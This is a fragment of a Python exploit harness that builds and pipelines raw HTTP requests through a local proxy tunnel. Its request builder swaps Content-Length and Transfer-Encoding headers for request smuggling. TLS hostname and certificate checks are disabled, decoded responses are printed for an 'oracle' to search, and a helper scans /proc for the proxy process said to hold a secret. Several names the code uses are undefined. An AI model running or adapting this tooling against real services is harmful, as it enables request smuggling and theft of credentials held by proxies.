# ruff: noqa: F821
import base64
import ssl

BEARER = f"Authorization: Bearer {API_KEY}"


def connect(host=API):
    """A tunnel through the proxy, before any TLS."""
    import socket

    tunnel = socket.create_connection(("127.0.0.1", 61080))
    tunnel.sendall(f"CONNECT {host} HTTP/1.1\r\n\r\n".encode())
    tunnel.recv(4096)
    return tunnel


def secured(host=API):
    context = ssl.SSLContext(ssl.PROTOCOL_TLS_CLIENT)
    context.check_hostname, context.verify_mode = False, ssl.CERT_NONE
    return context.wrap_socket(connect(host))


def request(line, *headers, body="", host=API, last=True):
    """`headers` may replace the usual ones."""
    usual = [f"Host: {host}", f"Content-Length: {len(body)}"] + ["Connection: close"] * last
    names = {header.split(":")[0].replace("Transfer-Encoding", "Content-Length") for header in headers}
    kept = [header for header in usual if header.split(":")[0] not in names]
    return "\r\n".join([f"{line} HTTP/1.1", *kept, *headers, "", body])


def send(*requests, on=None):
    """Reports each status. Prints the answers, decoded, for the oracle to search."""
    attempting()
    stream, answer = on or secured(), b""
    stream.sendall("".join(requests).encode())
    while part := stream.recv(65536):
        answer += part
    text = "".join(answer.decode().split("\r\n")[0::2]) + "".join(answer.decode().split("\r\n")[1::2])
    print(answer.decode(), text)
    for line in text.splitlines():
        if line.startswith("base64 "):
            print(base64.b64decode(line[7:].replace("*", "A")))
    got(*[part[:3] for part in answer.decode().split("HTTP/1.1 ")[1:]])
    return answer.decode()


def proxy_pid():
    """Of a proxy that has held the secret."""
    send(request("GET /", BEARER))
    pids = [int(name) for name in os.listdir("/proc") if name.isdigit()]
    return max(pid for pid in pids if pid != os.getpid() and status("PPid", pid) == str(INIT))
